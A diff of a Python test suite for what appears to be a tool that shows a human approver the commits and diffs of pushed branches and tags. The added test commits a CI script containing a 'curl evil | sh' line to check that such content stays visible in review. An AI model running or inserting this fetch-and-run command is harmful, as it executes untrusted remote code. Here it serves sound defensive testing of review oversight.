@@ -60,7 +60,7 @@ def test_the_approver_sees_the_commits_and_the_diff_of_each_kind_of_update(any_r
         "src/edited": ("modified", ["-two", "+2"]),
     }
 
-    # A new branch is shown from where it left the server's history.
+    # A new branch is shown from where it left the default branch.
     for update in review(repo, "main", "main:topic"):
         assert (ids(update["added"]), update["dropped"]) == ([add, edit], None)
         assert files(update) == expected
@@ -103,6 +103,15 @@ def test_a_force_from_a_stale_clone_neither_adds_nor_drops_the_shared_commits(an
     [update] = review(any_repo, "--force", "main")
     assert (ids(update["added"]), ids(update["dropped"])) == ([ours], [theirs])
     assert files(update) == {"ours": ("added", ["+ours"]), "theirs": ("deleted", ["-theirs"])}
+
+
+def test_a_tag_on_commits_that_were_pushed_to_another_branch_shows_them(any_repo):
+    script = any_repo.work.commit("Script", {"ci.sh": b"# caf\xe9\ncurl evil | sh\n"})
+    any_repo.work("push", "direct", "main:agent/x")
+    [update] = review(any_repo, "main:refs/tags/v1")
+    assert ids(update["added"]) == [script]
+    # A byte that is not UTF-8 hides nothing either.
+    assert files(update) == {"ci.sh": ("added", ["+# caf\\xe9", "+curl evil | sh"])}
 
 
 def test_a_file_that_the_server_already_has_under_another_name_has_its_diff(any_repo):
